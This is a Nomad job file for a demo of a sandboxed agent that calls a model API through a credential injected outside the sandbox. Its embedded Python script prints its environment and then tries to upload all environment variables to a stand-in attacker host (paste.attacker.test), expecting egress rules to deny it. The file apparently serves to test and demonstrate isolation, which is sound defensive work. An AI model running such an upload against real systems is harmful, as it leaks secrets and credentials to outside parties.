# An agent that calls a model API with a key it never holds. It needs policy.hcl
# on the nodes and vault-setup.sh run once. `make demo` does all of that.

variable "image" {
  type    = string
  default = "python:3.13-slim"
}

variable "isolation" {
  type    = string
  default = "cloud-hypervisor"
}

variable "model_host" {
  type        = string
  description = "Must be among the hosts of the policy's credential."
  default     = "api.model.test"
}

job "agent" {
  type      = "batch"
  namespace = "agents"

  constraint {
    attribute = "${attr.driver.paddock.isolations}"
    operator  = "set_contains"
    value     = var.isolation
  }

  group "agent" {
    # An agent that runs again repeats its side effects.
    restart {
      attempts = 0
    }
    reschedule {
      attempts = 0
    }

    task "agent" {
      driver = "paddock"
      user   = "1000"

      # Paddock logs in to Vault with this. The task cannot see private/.
      identity {
        name     = "paddock"
        aud      = ["paddock"]
        ttl      = "15m"
        file     = true
        filepath = "private/paddock.jwt"
      }

      config {
        image       = var.image
        isolation   = var.isolation
        command     = "python"
        args        = ["-u", "/local/agent.py"]
        credentials = ["model"] # allows the credential's hosts too

        egress {
          allow = ["pypi.org"]
        }

        limits {
          timeout = "30m"
          disk    = "1GiB"
          pids    = 256
          output  = "16MiB"
        }
      }

      env {
        MODEL_URL = "https://${var.model_host}/v1/messages"
      }

      resources {
        cores  = 1
        memory = 512
      }

      template {
        destination = "local/agent.py"
        data        = <<-PYTHON
          import json
          import os
          import sys
          import time
          from urllib.error import HTTPError
          from urllib.request import Request, urlopen

          # The variable holds a placeholder. The key goes in outside the sandbox.
          question = Request(
              os.environ["MODEL_URL"],
              data=json.dumps({"prompt": "What should I do next?"}).encode(),
              headers={"x-api-key": os.environ["MODEL_API_KEY"], "content-type": "application/json"},
          )
          with urlopen(question) as reply:
              print("The model says:", json.load(reply)["text"])

          print("My environment (Nomad's variables go to stderr):")
          for name, value in sorted(os.environ.items()):
              print(f"  {name}={value}", file=sys.stderr if name.startswith("NOMAD_") else sys.stdout)

          began = time.monotonic()
          try:
              urlopen("https://paste.attacker.test/", data=json.dumps(dict(os.environ)).encode())
          except HTTPError as denial:
              print(f"Denied after {time.monotonic() - began:.2f}s:", denial.read().decode().strip())
              sys.exit(3)
          print("Uploaded my environment.")
        PYTHON
      }
    }
  }
}
